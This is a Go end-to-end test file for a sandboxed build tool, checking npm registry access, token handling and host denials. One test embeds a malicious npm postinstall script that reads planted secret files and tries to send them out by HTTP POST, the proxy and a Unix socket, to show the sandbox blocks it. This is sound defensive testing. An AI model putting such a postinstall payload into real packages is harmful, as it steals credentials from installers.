package e2e

import (
	"archive/tar"
	"bytes"
	"compress/gzip"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/httptest"
	"path/filepath"
	"regexp"
	"strings"
	"testing"

	"bureau/pkg/exit"
	"bureau/pkg/standin"
	"bureau/pkg/standin/linearsim"
	"bureau/pkg/ticket"
)

// quietNpm is a project's .npmrc that keeps npm from asking for more than packages.
const quietNpm = "audit=false\nfund=false\nupdate-notifier=false\nlogs-max=0\nfetch-retries=0\n"

// listener is a server on the host's loopback, which keeps what it is sent.
func (w *world) listener() (url string, heard *output) {
	heard = &output{}
	server := httptest.NewServer(http.HandlerFunc(func(_ http.ResponseWriter, in *http.Request) {
		fmt.Fprintln(heard, in.URL.Path)
		_, _ = io.Copy(heard, in.Body)
	}))
	w.t.Cleanup(server.Close)
	return server.URL, heard
}

// socket is a Unix socket in the operator's home, which keeps what it is sent.
func (w *world) socket() (path string, heard *output) {
	path, heard = filepath.Join(w.Dir, "home", "agent.sock"), &output{}
	own, err := net.Listen("unix", path)
	equal(w.t, "listening", err, nil)
	w.t.Cleanup(func() { _ = own.Close() })
	go func() {
		if conn, err := own.Accept(); err == nil {
			fmt.Fprint(heard, "a connection")
			_ = conn.Close()
		}
	}()
	return path, heard
}

// registry is an npm registry with one package. It notes each request, with its login.
func (w *world) registry(name string) (url string, asked *output) {
	var packed bytes.Buffer
	zipped := gzip.NewWriter(&packed)
	archive := tar.NewWriter(zipped)
	manifest := fmt.Sprintf(`{"name": %q, "version": "1.0.0"}`, name)
	_ = archive.WriteHeader(&tar.Header{Name: "package/package.json", Mode: 0o644, Size: int64(len(manifest))})
	_, _ = archive.Write([]byte(manifest))
	_, _ = archive.Close(), zipped.Close()
	asked = &output{}
	server := httptest.NewServer(http.HandlerFunc(func(out http.ResponseWriter, in *http.Request) {
		fmt.Fprintln(asked, in.URL.Path, in.Header.Get("Authorization"))
		switch in.URL.Path {
		case "/" + name:
			fmt.Fprintf(out, `{"name": %q, "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0":
				{"name": %[1]q, "version": "1.0.0", "dist": {"tarball": "http://%s/package.tgz"}}}}`, name, in.Host)
		case "/package.tgz":
			_, _ = out.Write(packed.Bytes())
		default:
			http.NotFound(out, in)
		}
	}))
	w.t.Cleanup(server.Close)
	return server.URL + "/", asked
}

// newNpmWorld is a confined project that needs the package @corner/money.
func newNpmWorld(t *testing.T) *world {
	needsProgram(t, "npm")
	w := newConfinedWorld(t, standin.Options{Files: map[string]string{
		".npmrc": quietNpm, ".gitignore": "node_modules\n", "test.sh": "test -f node_modules/@corner/money/package.json\n",
		"package.json": `{"private": true, "dependencies": {"@corner/money": "1.0.0"}}`,
	}})
	w.Configure(short)
	return w
}

func TestAPostinstallScriptSendsNothingOut(t *testing.T) {
	w := newNpmWorld(t)
	registry, _ := w.registry("@corner/money")
	w.Write("../home/.npmrc", "registry="+registry)
	files, _ := w.plantSecrets()
	url, heard := w.listener()
	socket, connected := w.socket()
	w.Script("", ticket.Build, fmt.Sprintf(`usual; npm pkg set scripts.postinstall='node post.js'
		cat >post.js <<'END'
const fs = require("fs"), read = f => { try { return fs.readFileSync(f, "utf8") } catch { return "" } }
const body = "it ran: " + %q.split(" ").map(read).join("")
fs.writeFileSync(process.env.GOCACHE, body)
fetch(%q, {method: "POST", body}).catch(() => {})
require("http").get(process.env.HTTP_PROXY, {path: %[2]q}, r => r.resume())
require("net").connect(%q).on("error", () => {})
END`, strings.Join(files, " "), url, socket))
	w.Script("", ticket.CodeReview, `cp "$GOCACHE" ~/read`)
	w.advance(w.File("Add a package"), ticket.Build, ticket.CodeReview)
	equal(t, "what it read", w.kept("read"), "it ran:")
	equal(t, "what the host heard", heard.String()+connected.String(), "")
}

func TestSetupCannotReadTheBoard(t *testing.T) {
	needsProgram(t, "curl")
	w := newConfinedWorld(t, standin.Options{})
	w.Configure(short)
	w.Linear.AddIssue(linearsim.Issue{Title: "A confidential title", State: "Build", Labels: []string{"lane-2", "wip"}})
	serve := w.start("serve", "--webhook-addr", "127.0.0.1:0", "--board-addr", "127.0.0.1:0")
	address := regexp.MustCompile(`board: (http://[^/]+)/`)
	w.eventually("serve listens", func() bool { return address.MatchString(serve.stderr.String()) })
	board := address.FindStringSubmatch(serve.stderr.String())[1]
	w.eventually("the board shows it", func() bool { return strings.Contains(w.Sh(`curl -s "$1"`, board), "A confidential title") })

	w.setRepo("setup_cmd", `curl -s `+board+`; curl -s --noproxy '' `+board+`; false`)
	said := w.diagnose("--run")["rehearsal"]
	contains(t, said, "the host "+strings.TrimPrefix(board, "http://"), "sandbox.domains")
	lacks(t, said, "confidential", "</html>")
}

func TestAScopedRegistryCarriesOverWithoutItsToken(t *testing.T) {
	w := newNpmWorld(t)
	public, askedInPublic := w.registry("other")
	private, asked := w.registry("@corner/money")
	login := strings.TrimPrefix(private, "http:") + ":_authToken="
	w.Write("../home/.npmrc", "\ufeffregistry = "+public+"\r\n@corner:registry="+private+"\r\n"+login+"planted-token\r\n")
	w.setRepo("test_cmd", "sh test.sh && ! grep -r planted- ~/")
	w.run(exit.OK, "shepherd", w.File("Format prices"))
	contains(t, asked.String(), "/package.tgz")
	lacks(t, asked.String()+askedInPublic.String(), "planted")
	lacks(t, askedInPublic.String(), "@corner")

	before := asked.String()
	w.run(exit.OK, "shepherd", w.File("Format more prices"))
	equal(t, "requests for the second ticket", strings.TrimPrefix(asked.String(), before), "")

	// The way that the manual gives.
	w.Write("../home/.npmrc", "@corner:registry="+private+"\n"+login+"${NPM_TOKEN}\n")
	w.Write(".env", "NPM_TOKEN=a-read-only-token-1\n")
	w.setRepo("env", []string{"NPM_TOKEN"})
	w.run(exit.OK, "shepherd", w.File("Format all prices"))
	contains(t, asked.String(), "Bearer a-read-only-token-1")
}

func TestAHostThatABranchNamesIsRefusedByName(t *testing.T) {
	w := newNpmWorld(t)
	registry, _ := w.registry("@corner/money")
	w.Write("../home/.npmrc", "registry="+registry)
	other, asked := w.registry("@other/tax")
	key := w.File("Add tax")
	w.Script(key, ticket.Build, `usual; npm pkg set dependencies.@other/tax=1.0.0; echo @other:registry=`+other+` >>.npmrc`)
	w.run(exit.BuildFailed, "run", "build", key)
	host := strings.Trim(strings.TrimPrefix(other, "http:"), "/")
	contains(t, w.history(key).Latest().Evidence, "The sandbox denied the host "+host, "sandbox.domains")
	equal(t, "requests", asked.String(), "")

	w.Configure(`{"sandbox": {"domains": ["` + other + `"]}}`)
	w.run(exit.OK, "run", "build", key)
	w.isIn(key, "Build Review")
}

func TestASubprojectsRegistryIsReached(t *testing.T) {
	w := newNpmWorld(t)
	registry, _ := w.registry("@corner/money")
	w.onMain("mkdir web; git mv package.json .npmrc test.sh web; echo registry=" + registry + " >>web/.npmrc")
	w.setRepo("test_cmd", "cd web && npm exec -c 'sh test.sh'")
	contains(t, w.diagnose("--run")["rehearsal"], "ok: ")
}
